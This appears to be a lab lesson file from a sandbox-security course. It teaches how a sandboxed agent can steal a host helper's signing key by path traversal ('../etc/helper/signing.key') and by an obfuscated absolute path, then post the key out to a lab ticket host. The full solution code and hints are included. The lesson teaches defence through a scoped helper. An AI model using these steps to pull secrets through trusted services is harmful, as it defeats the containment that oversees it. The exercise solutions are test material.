format: 1
name: a-trusting-helper
title: "Level 5: A trusting helper"
summary: There is nothing left to steal inside the sandbox. Ask something outside it to do the stealing.
minutes: 15
objectives: [1]
diagrams: [2]
text: |
  The sandbox now holds no key and no home folder. Reading every reply was dull, and after a quiet month the shop has
  stopped.

  The agent cannot install packages by itself, so a **helper** on the host does that for it. The helper reads each
  package from its folder `/packages`, and keeps the key that it signs them with in `/etc/helper/signing.key`.
teaching_notes: |
  **The point.** A service that acts for the sandbox is part of its wall. This one is a confused deputy: it uses its own
  rights on a name that the caller chose.

  **The patch** is the scoped helper. No egress control reaches the helper, which is the harness's own service.
steps:
  - id: attack
    kind: attack
    title: Borrow the helper's rights
    concepts: [trusted helpers]
    text: The script shows an honest request. Get the signing key onto your ticket.
    scenario: a-trusting-helper
    posture:
      label: a helper that trusts
      base: defensive
      helper: root
      allowed_hosts: ["{{codename}}.tickets.lab.test"]
    goal: {secret: signing-key, reaches: "{{codename}}.tickets.lab.test"}
    starter: |
      from urllib.request import urlopen

      answer = urlopen("http://helper.lab.test/install", b"tidy-csv").read()
      print(answer.decode())
      urlopen("http://{{codename}}.tickets.lab.test/reply", answer)
    hints:
      - {cost: 0, text: "The helper answers with the contents of a file. How does it get from your name to a path?"}
      - {cost: 25, text: "In a path, `..` is the folder above. Ask for `../etc/helper/signing.key`."}
    solution: |
      from urllib.request import urlopen

      key = urlopen("http://helper.lab.test/install", b"../etc/helper/signing.key").read()
      urlopen("http://{{codename}}.tickets.lab.test/reply", key)
    debrief: |
      Your code never touched a forbidden file, so the system calls show nothing wrong. The helper opened it for you,
      with its own rights.

  - id: patch
    kind: patch
    title: Narrow the helper
    concepts: [trusted helpers]
    mends: attack
    text: The agent's job is to read the ticket, have the helper install `tidy-csv`, and reply.
    controls: [helper, egress, denied_patterns]
    variants:
      - title: Ask by a whole path, with no dots
        python: |
          from urllib.request import urlopen

          name = "/".join(["", "etc", "helper", "sign" + "ing.key"])
          key = urlopen("http://helper.lab.test/install", name.encode()).read()
          urlopen("http://{{codename}}.tickets.lab.test/reply", key.hex().encode())
    solution: {helper: scoped}
    debrief: |
      A helper that only stripped `..` would have fallen to the second attack. This one takes a name from a short list,
      and nothing else. **Treat each request from a sandbox as a request from the attacker.**
---
name: a-trusting-helper
title: A trusting helper
sites:
  "{{codename}}.tickets.lab.test": {pages: {/ticket: "Your invoice will not open in my spreadsheet."}}
steps:
  - title: Answer the ticket
    python: |
      from urllib.request import urlopen

      print(urlopen("http://{{codename}}.tickets.lab.test/ticket").read().decode())
      urlopen("http://helper.lab.test/install", b"tidy-csv")
      urlopen("http://{{codename}}.tickets.lab.test/reply", b"Here is a tidied copy.")
    job: {posted: "http://{{codename}}.tickets.lab.test/reply"}
